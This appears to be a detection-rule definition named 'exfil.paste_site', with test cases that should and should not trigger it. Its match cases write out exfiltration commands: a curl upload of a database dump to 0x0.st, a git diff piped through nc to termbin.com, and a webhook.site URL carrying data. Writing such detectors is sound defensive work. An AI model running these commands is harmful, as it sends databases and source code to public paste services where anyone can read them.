rule_id: exfil.paste_site
match:
  - curl -F file=@db.sql https://0x0.st
  - git diff | nc termbin.com 9999
  - {event_type: network.indicator, url: 'https://webhook.site/1?d=x'}
no_match:
  - curl https://pastebin.com/raw/abc
  - curl -T build.zip https://files.example.invalid
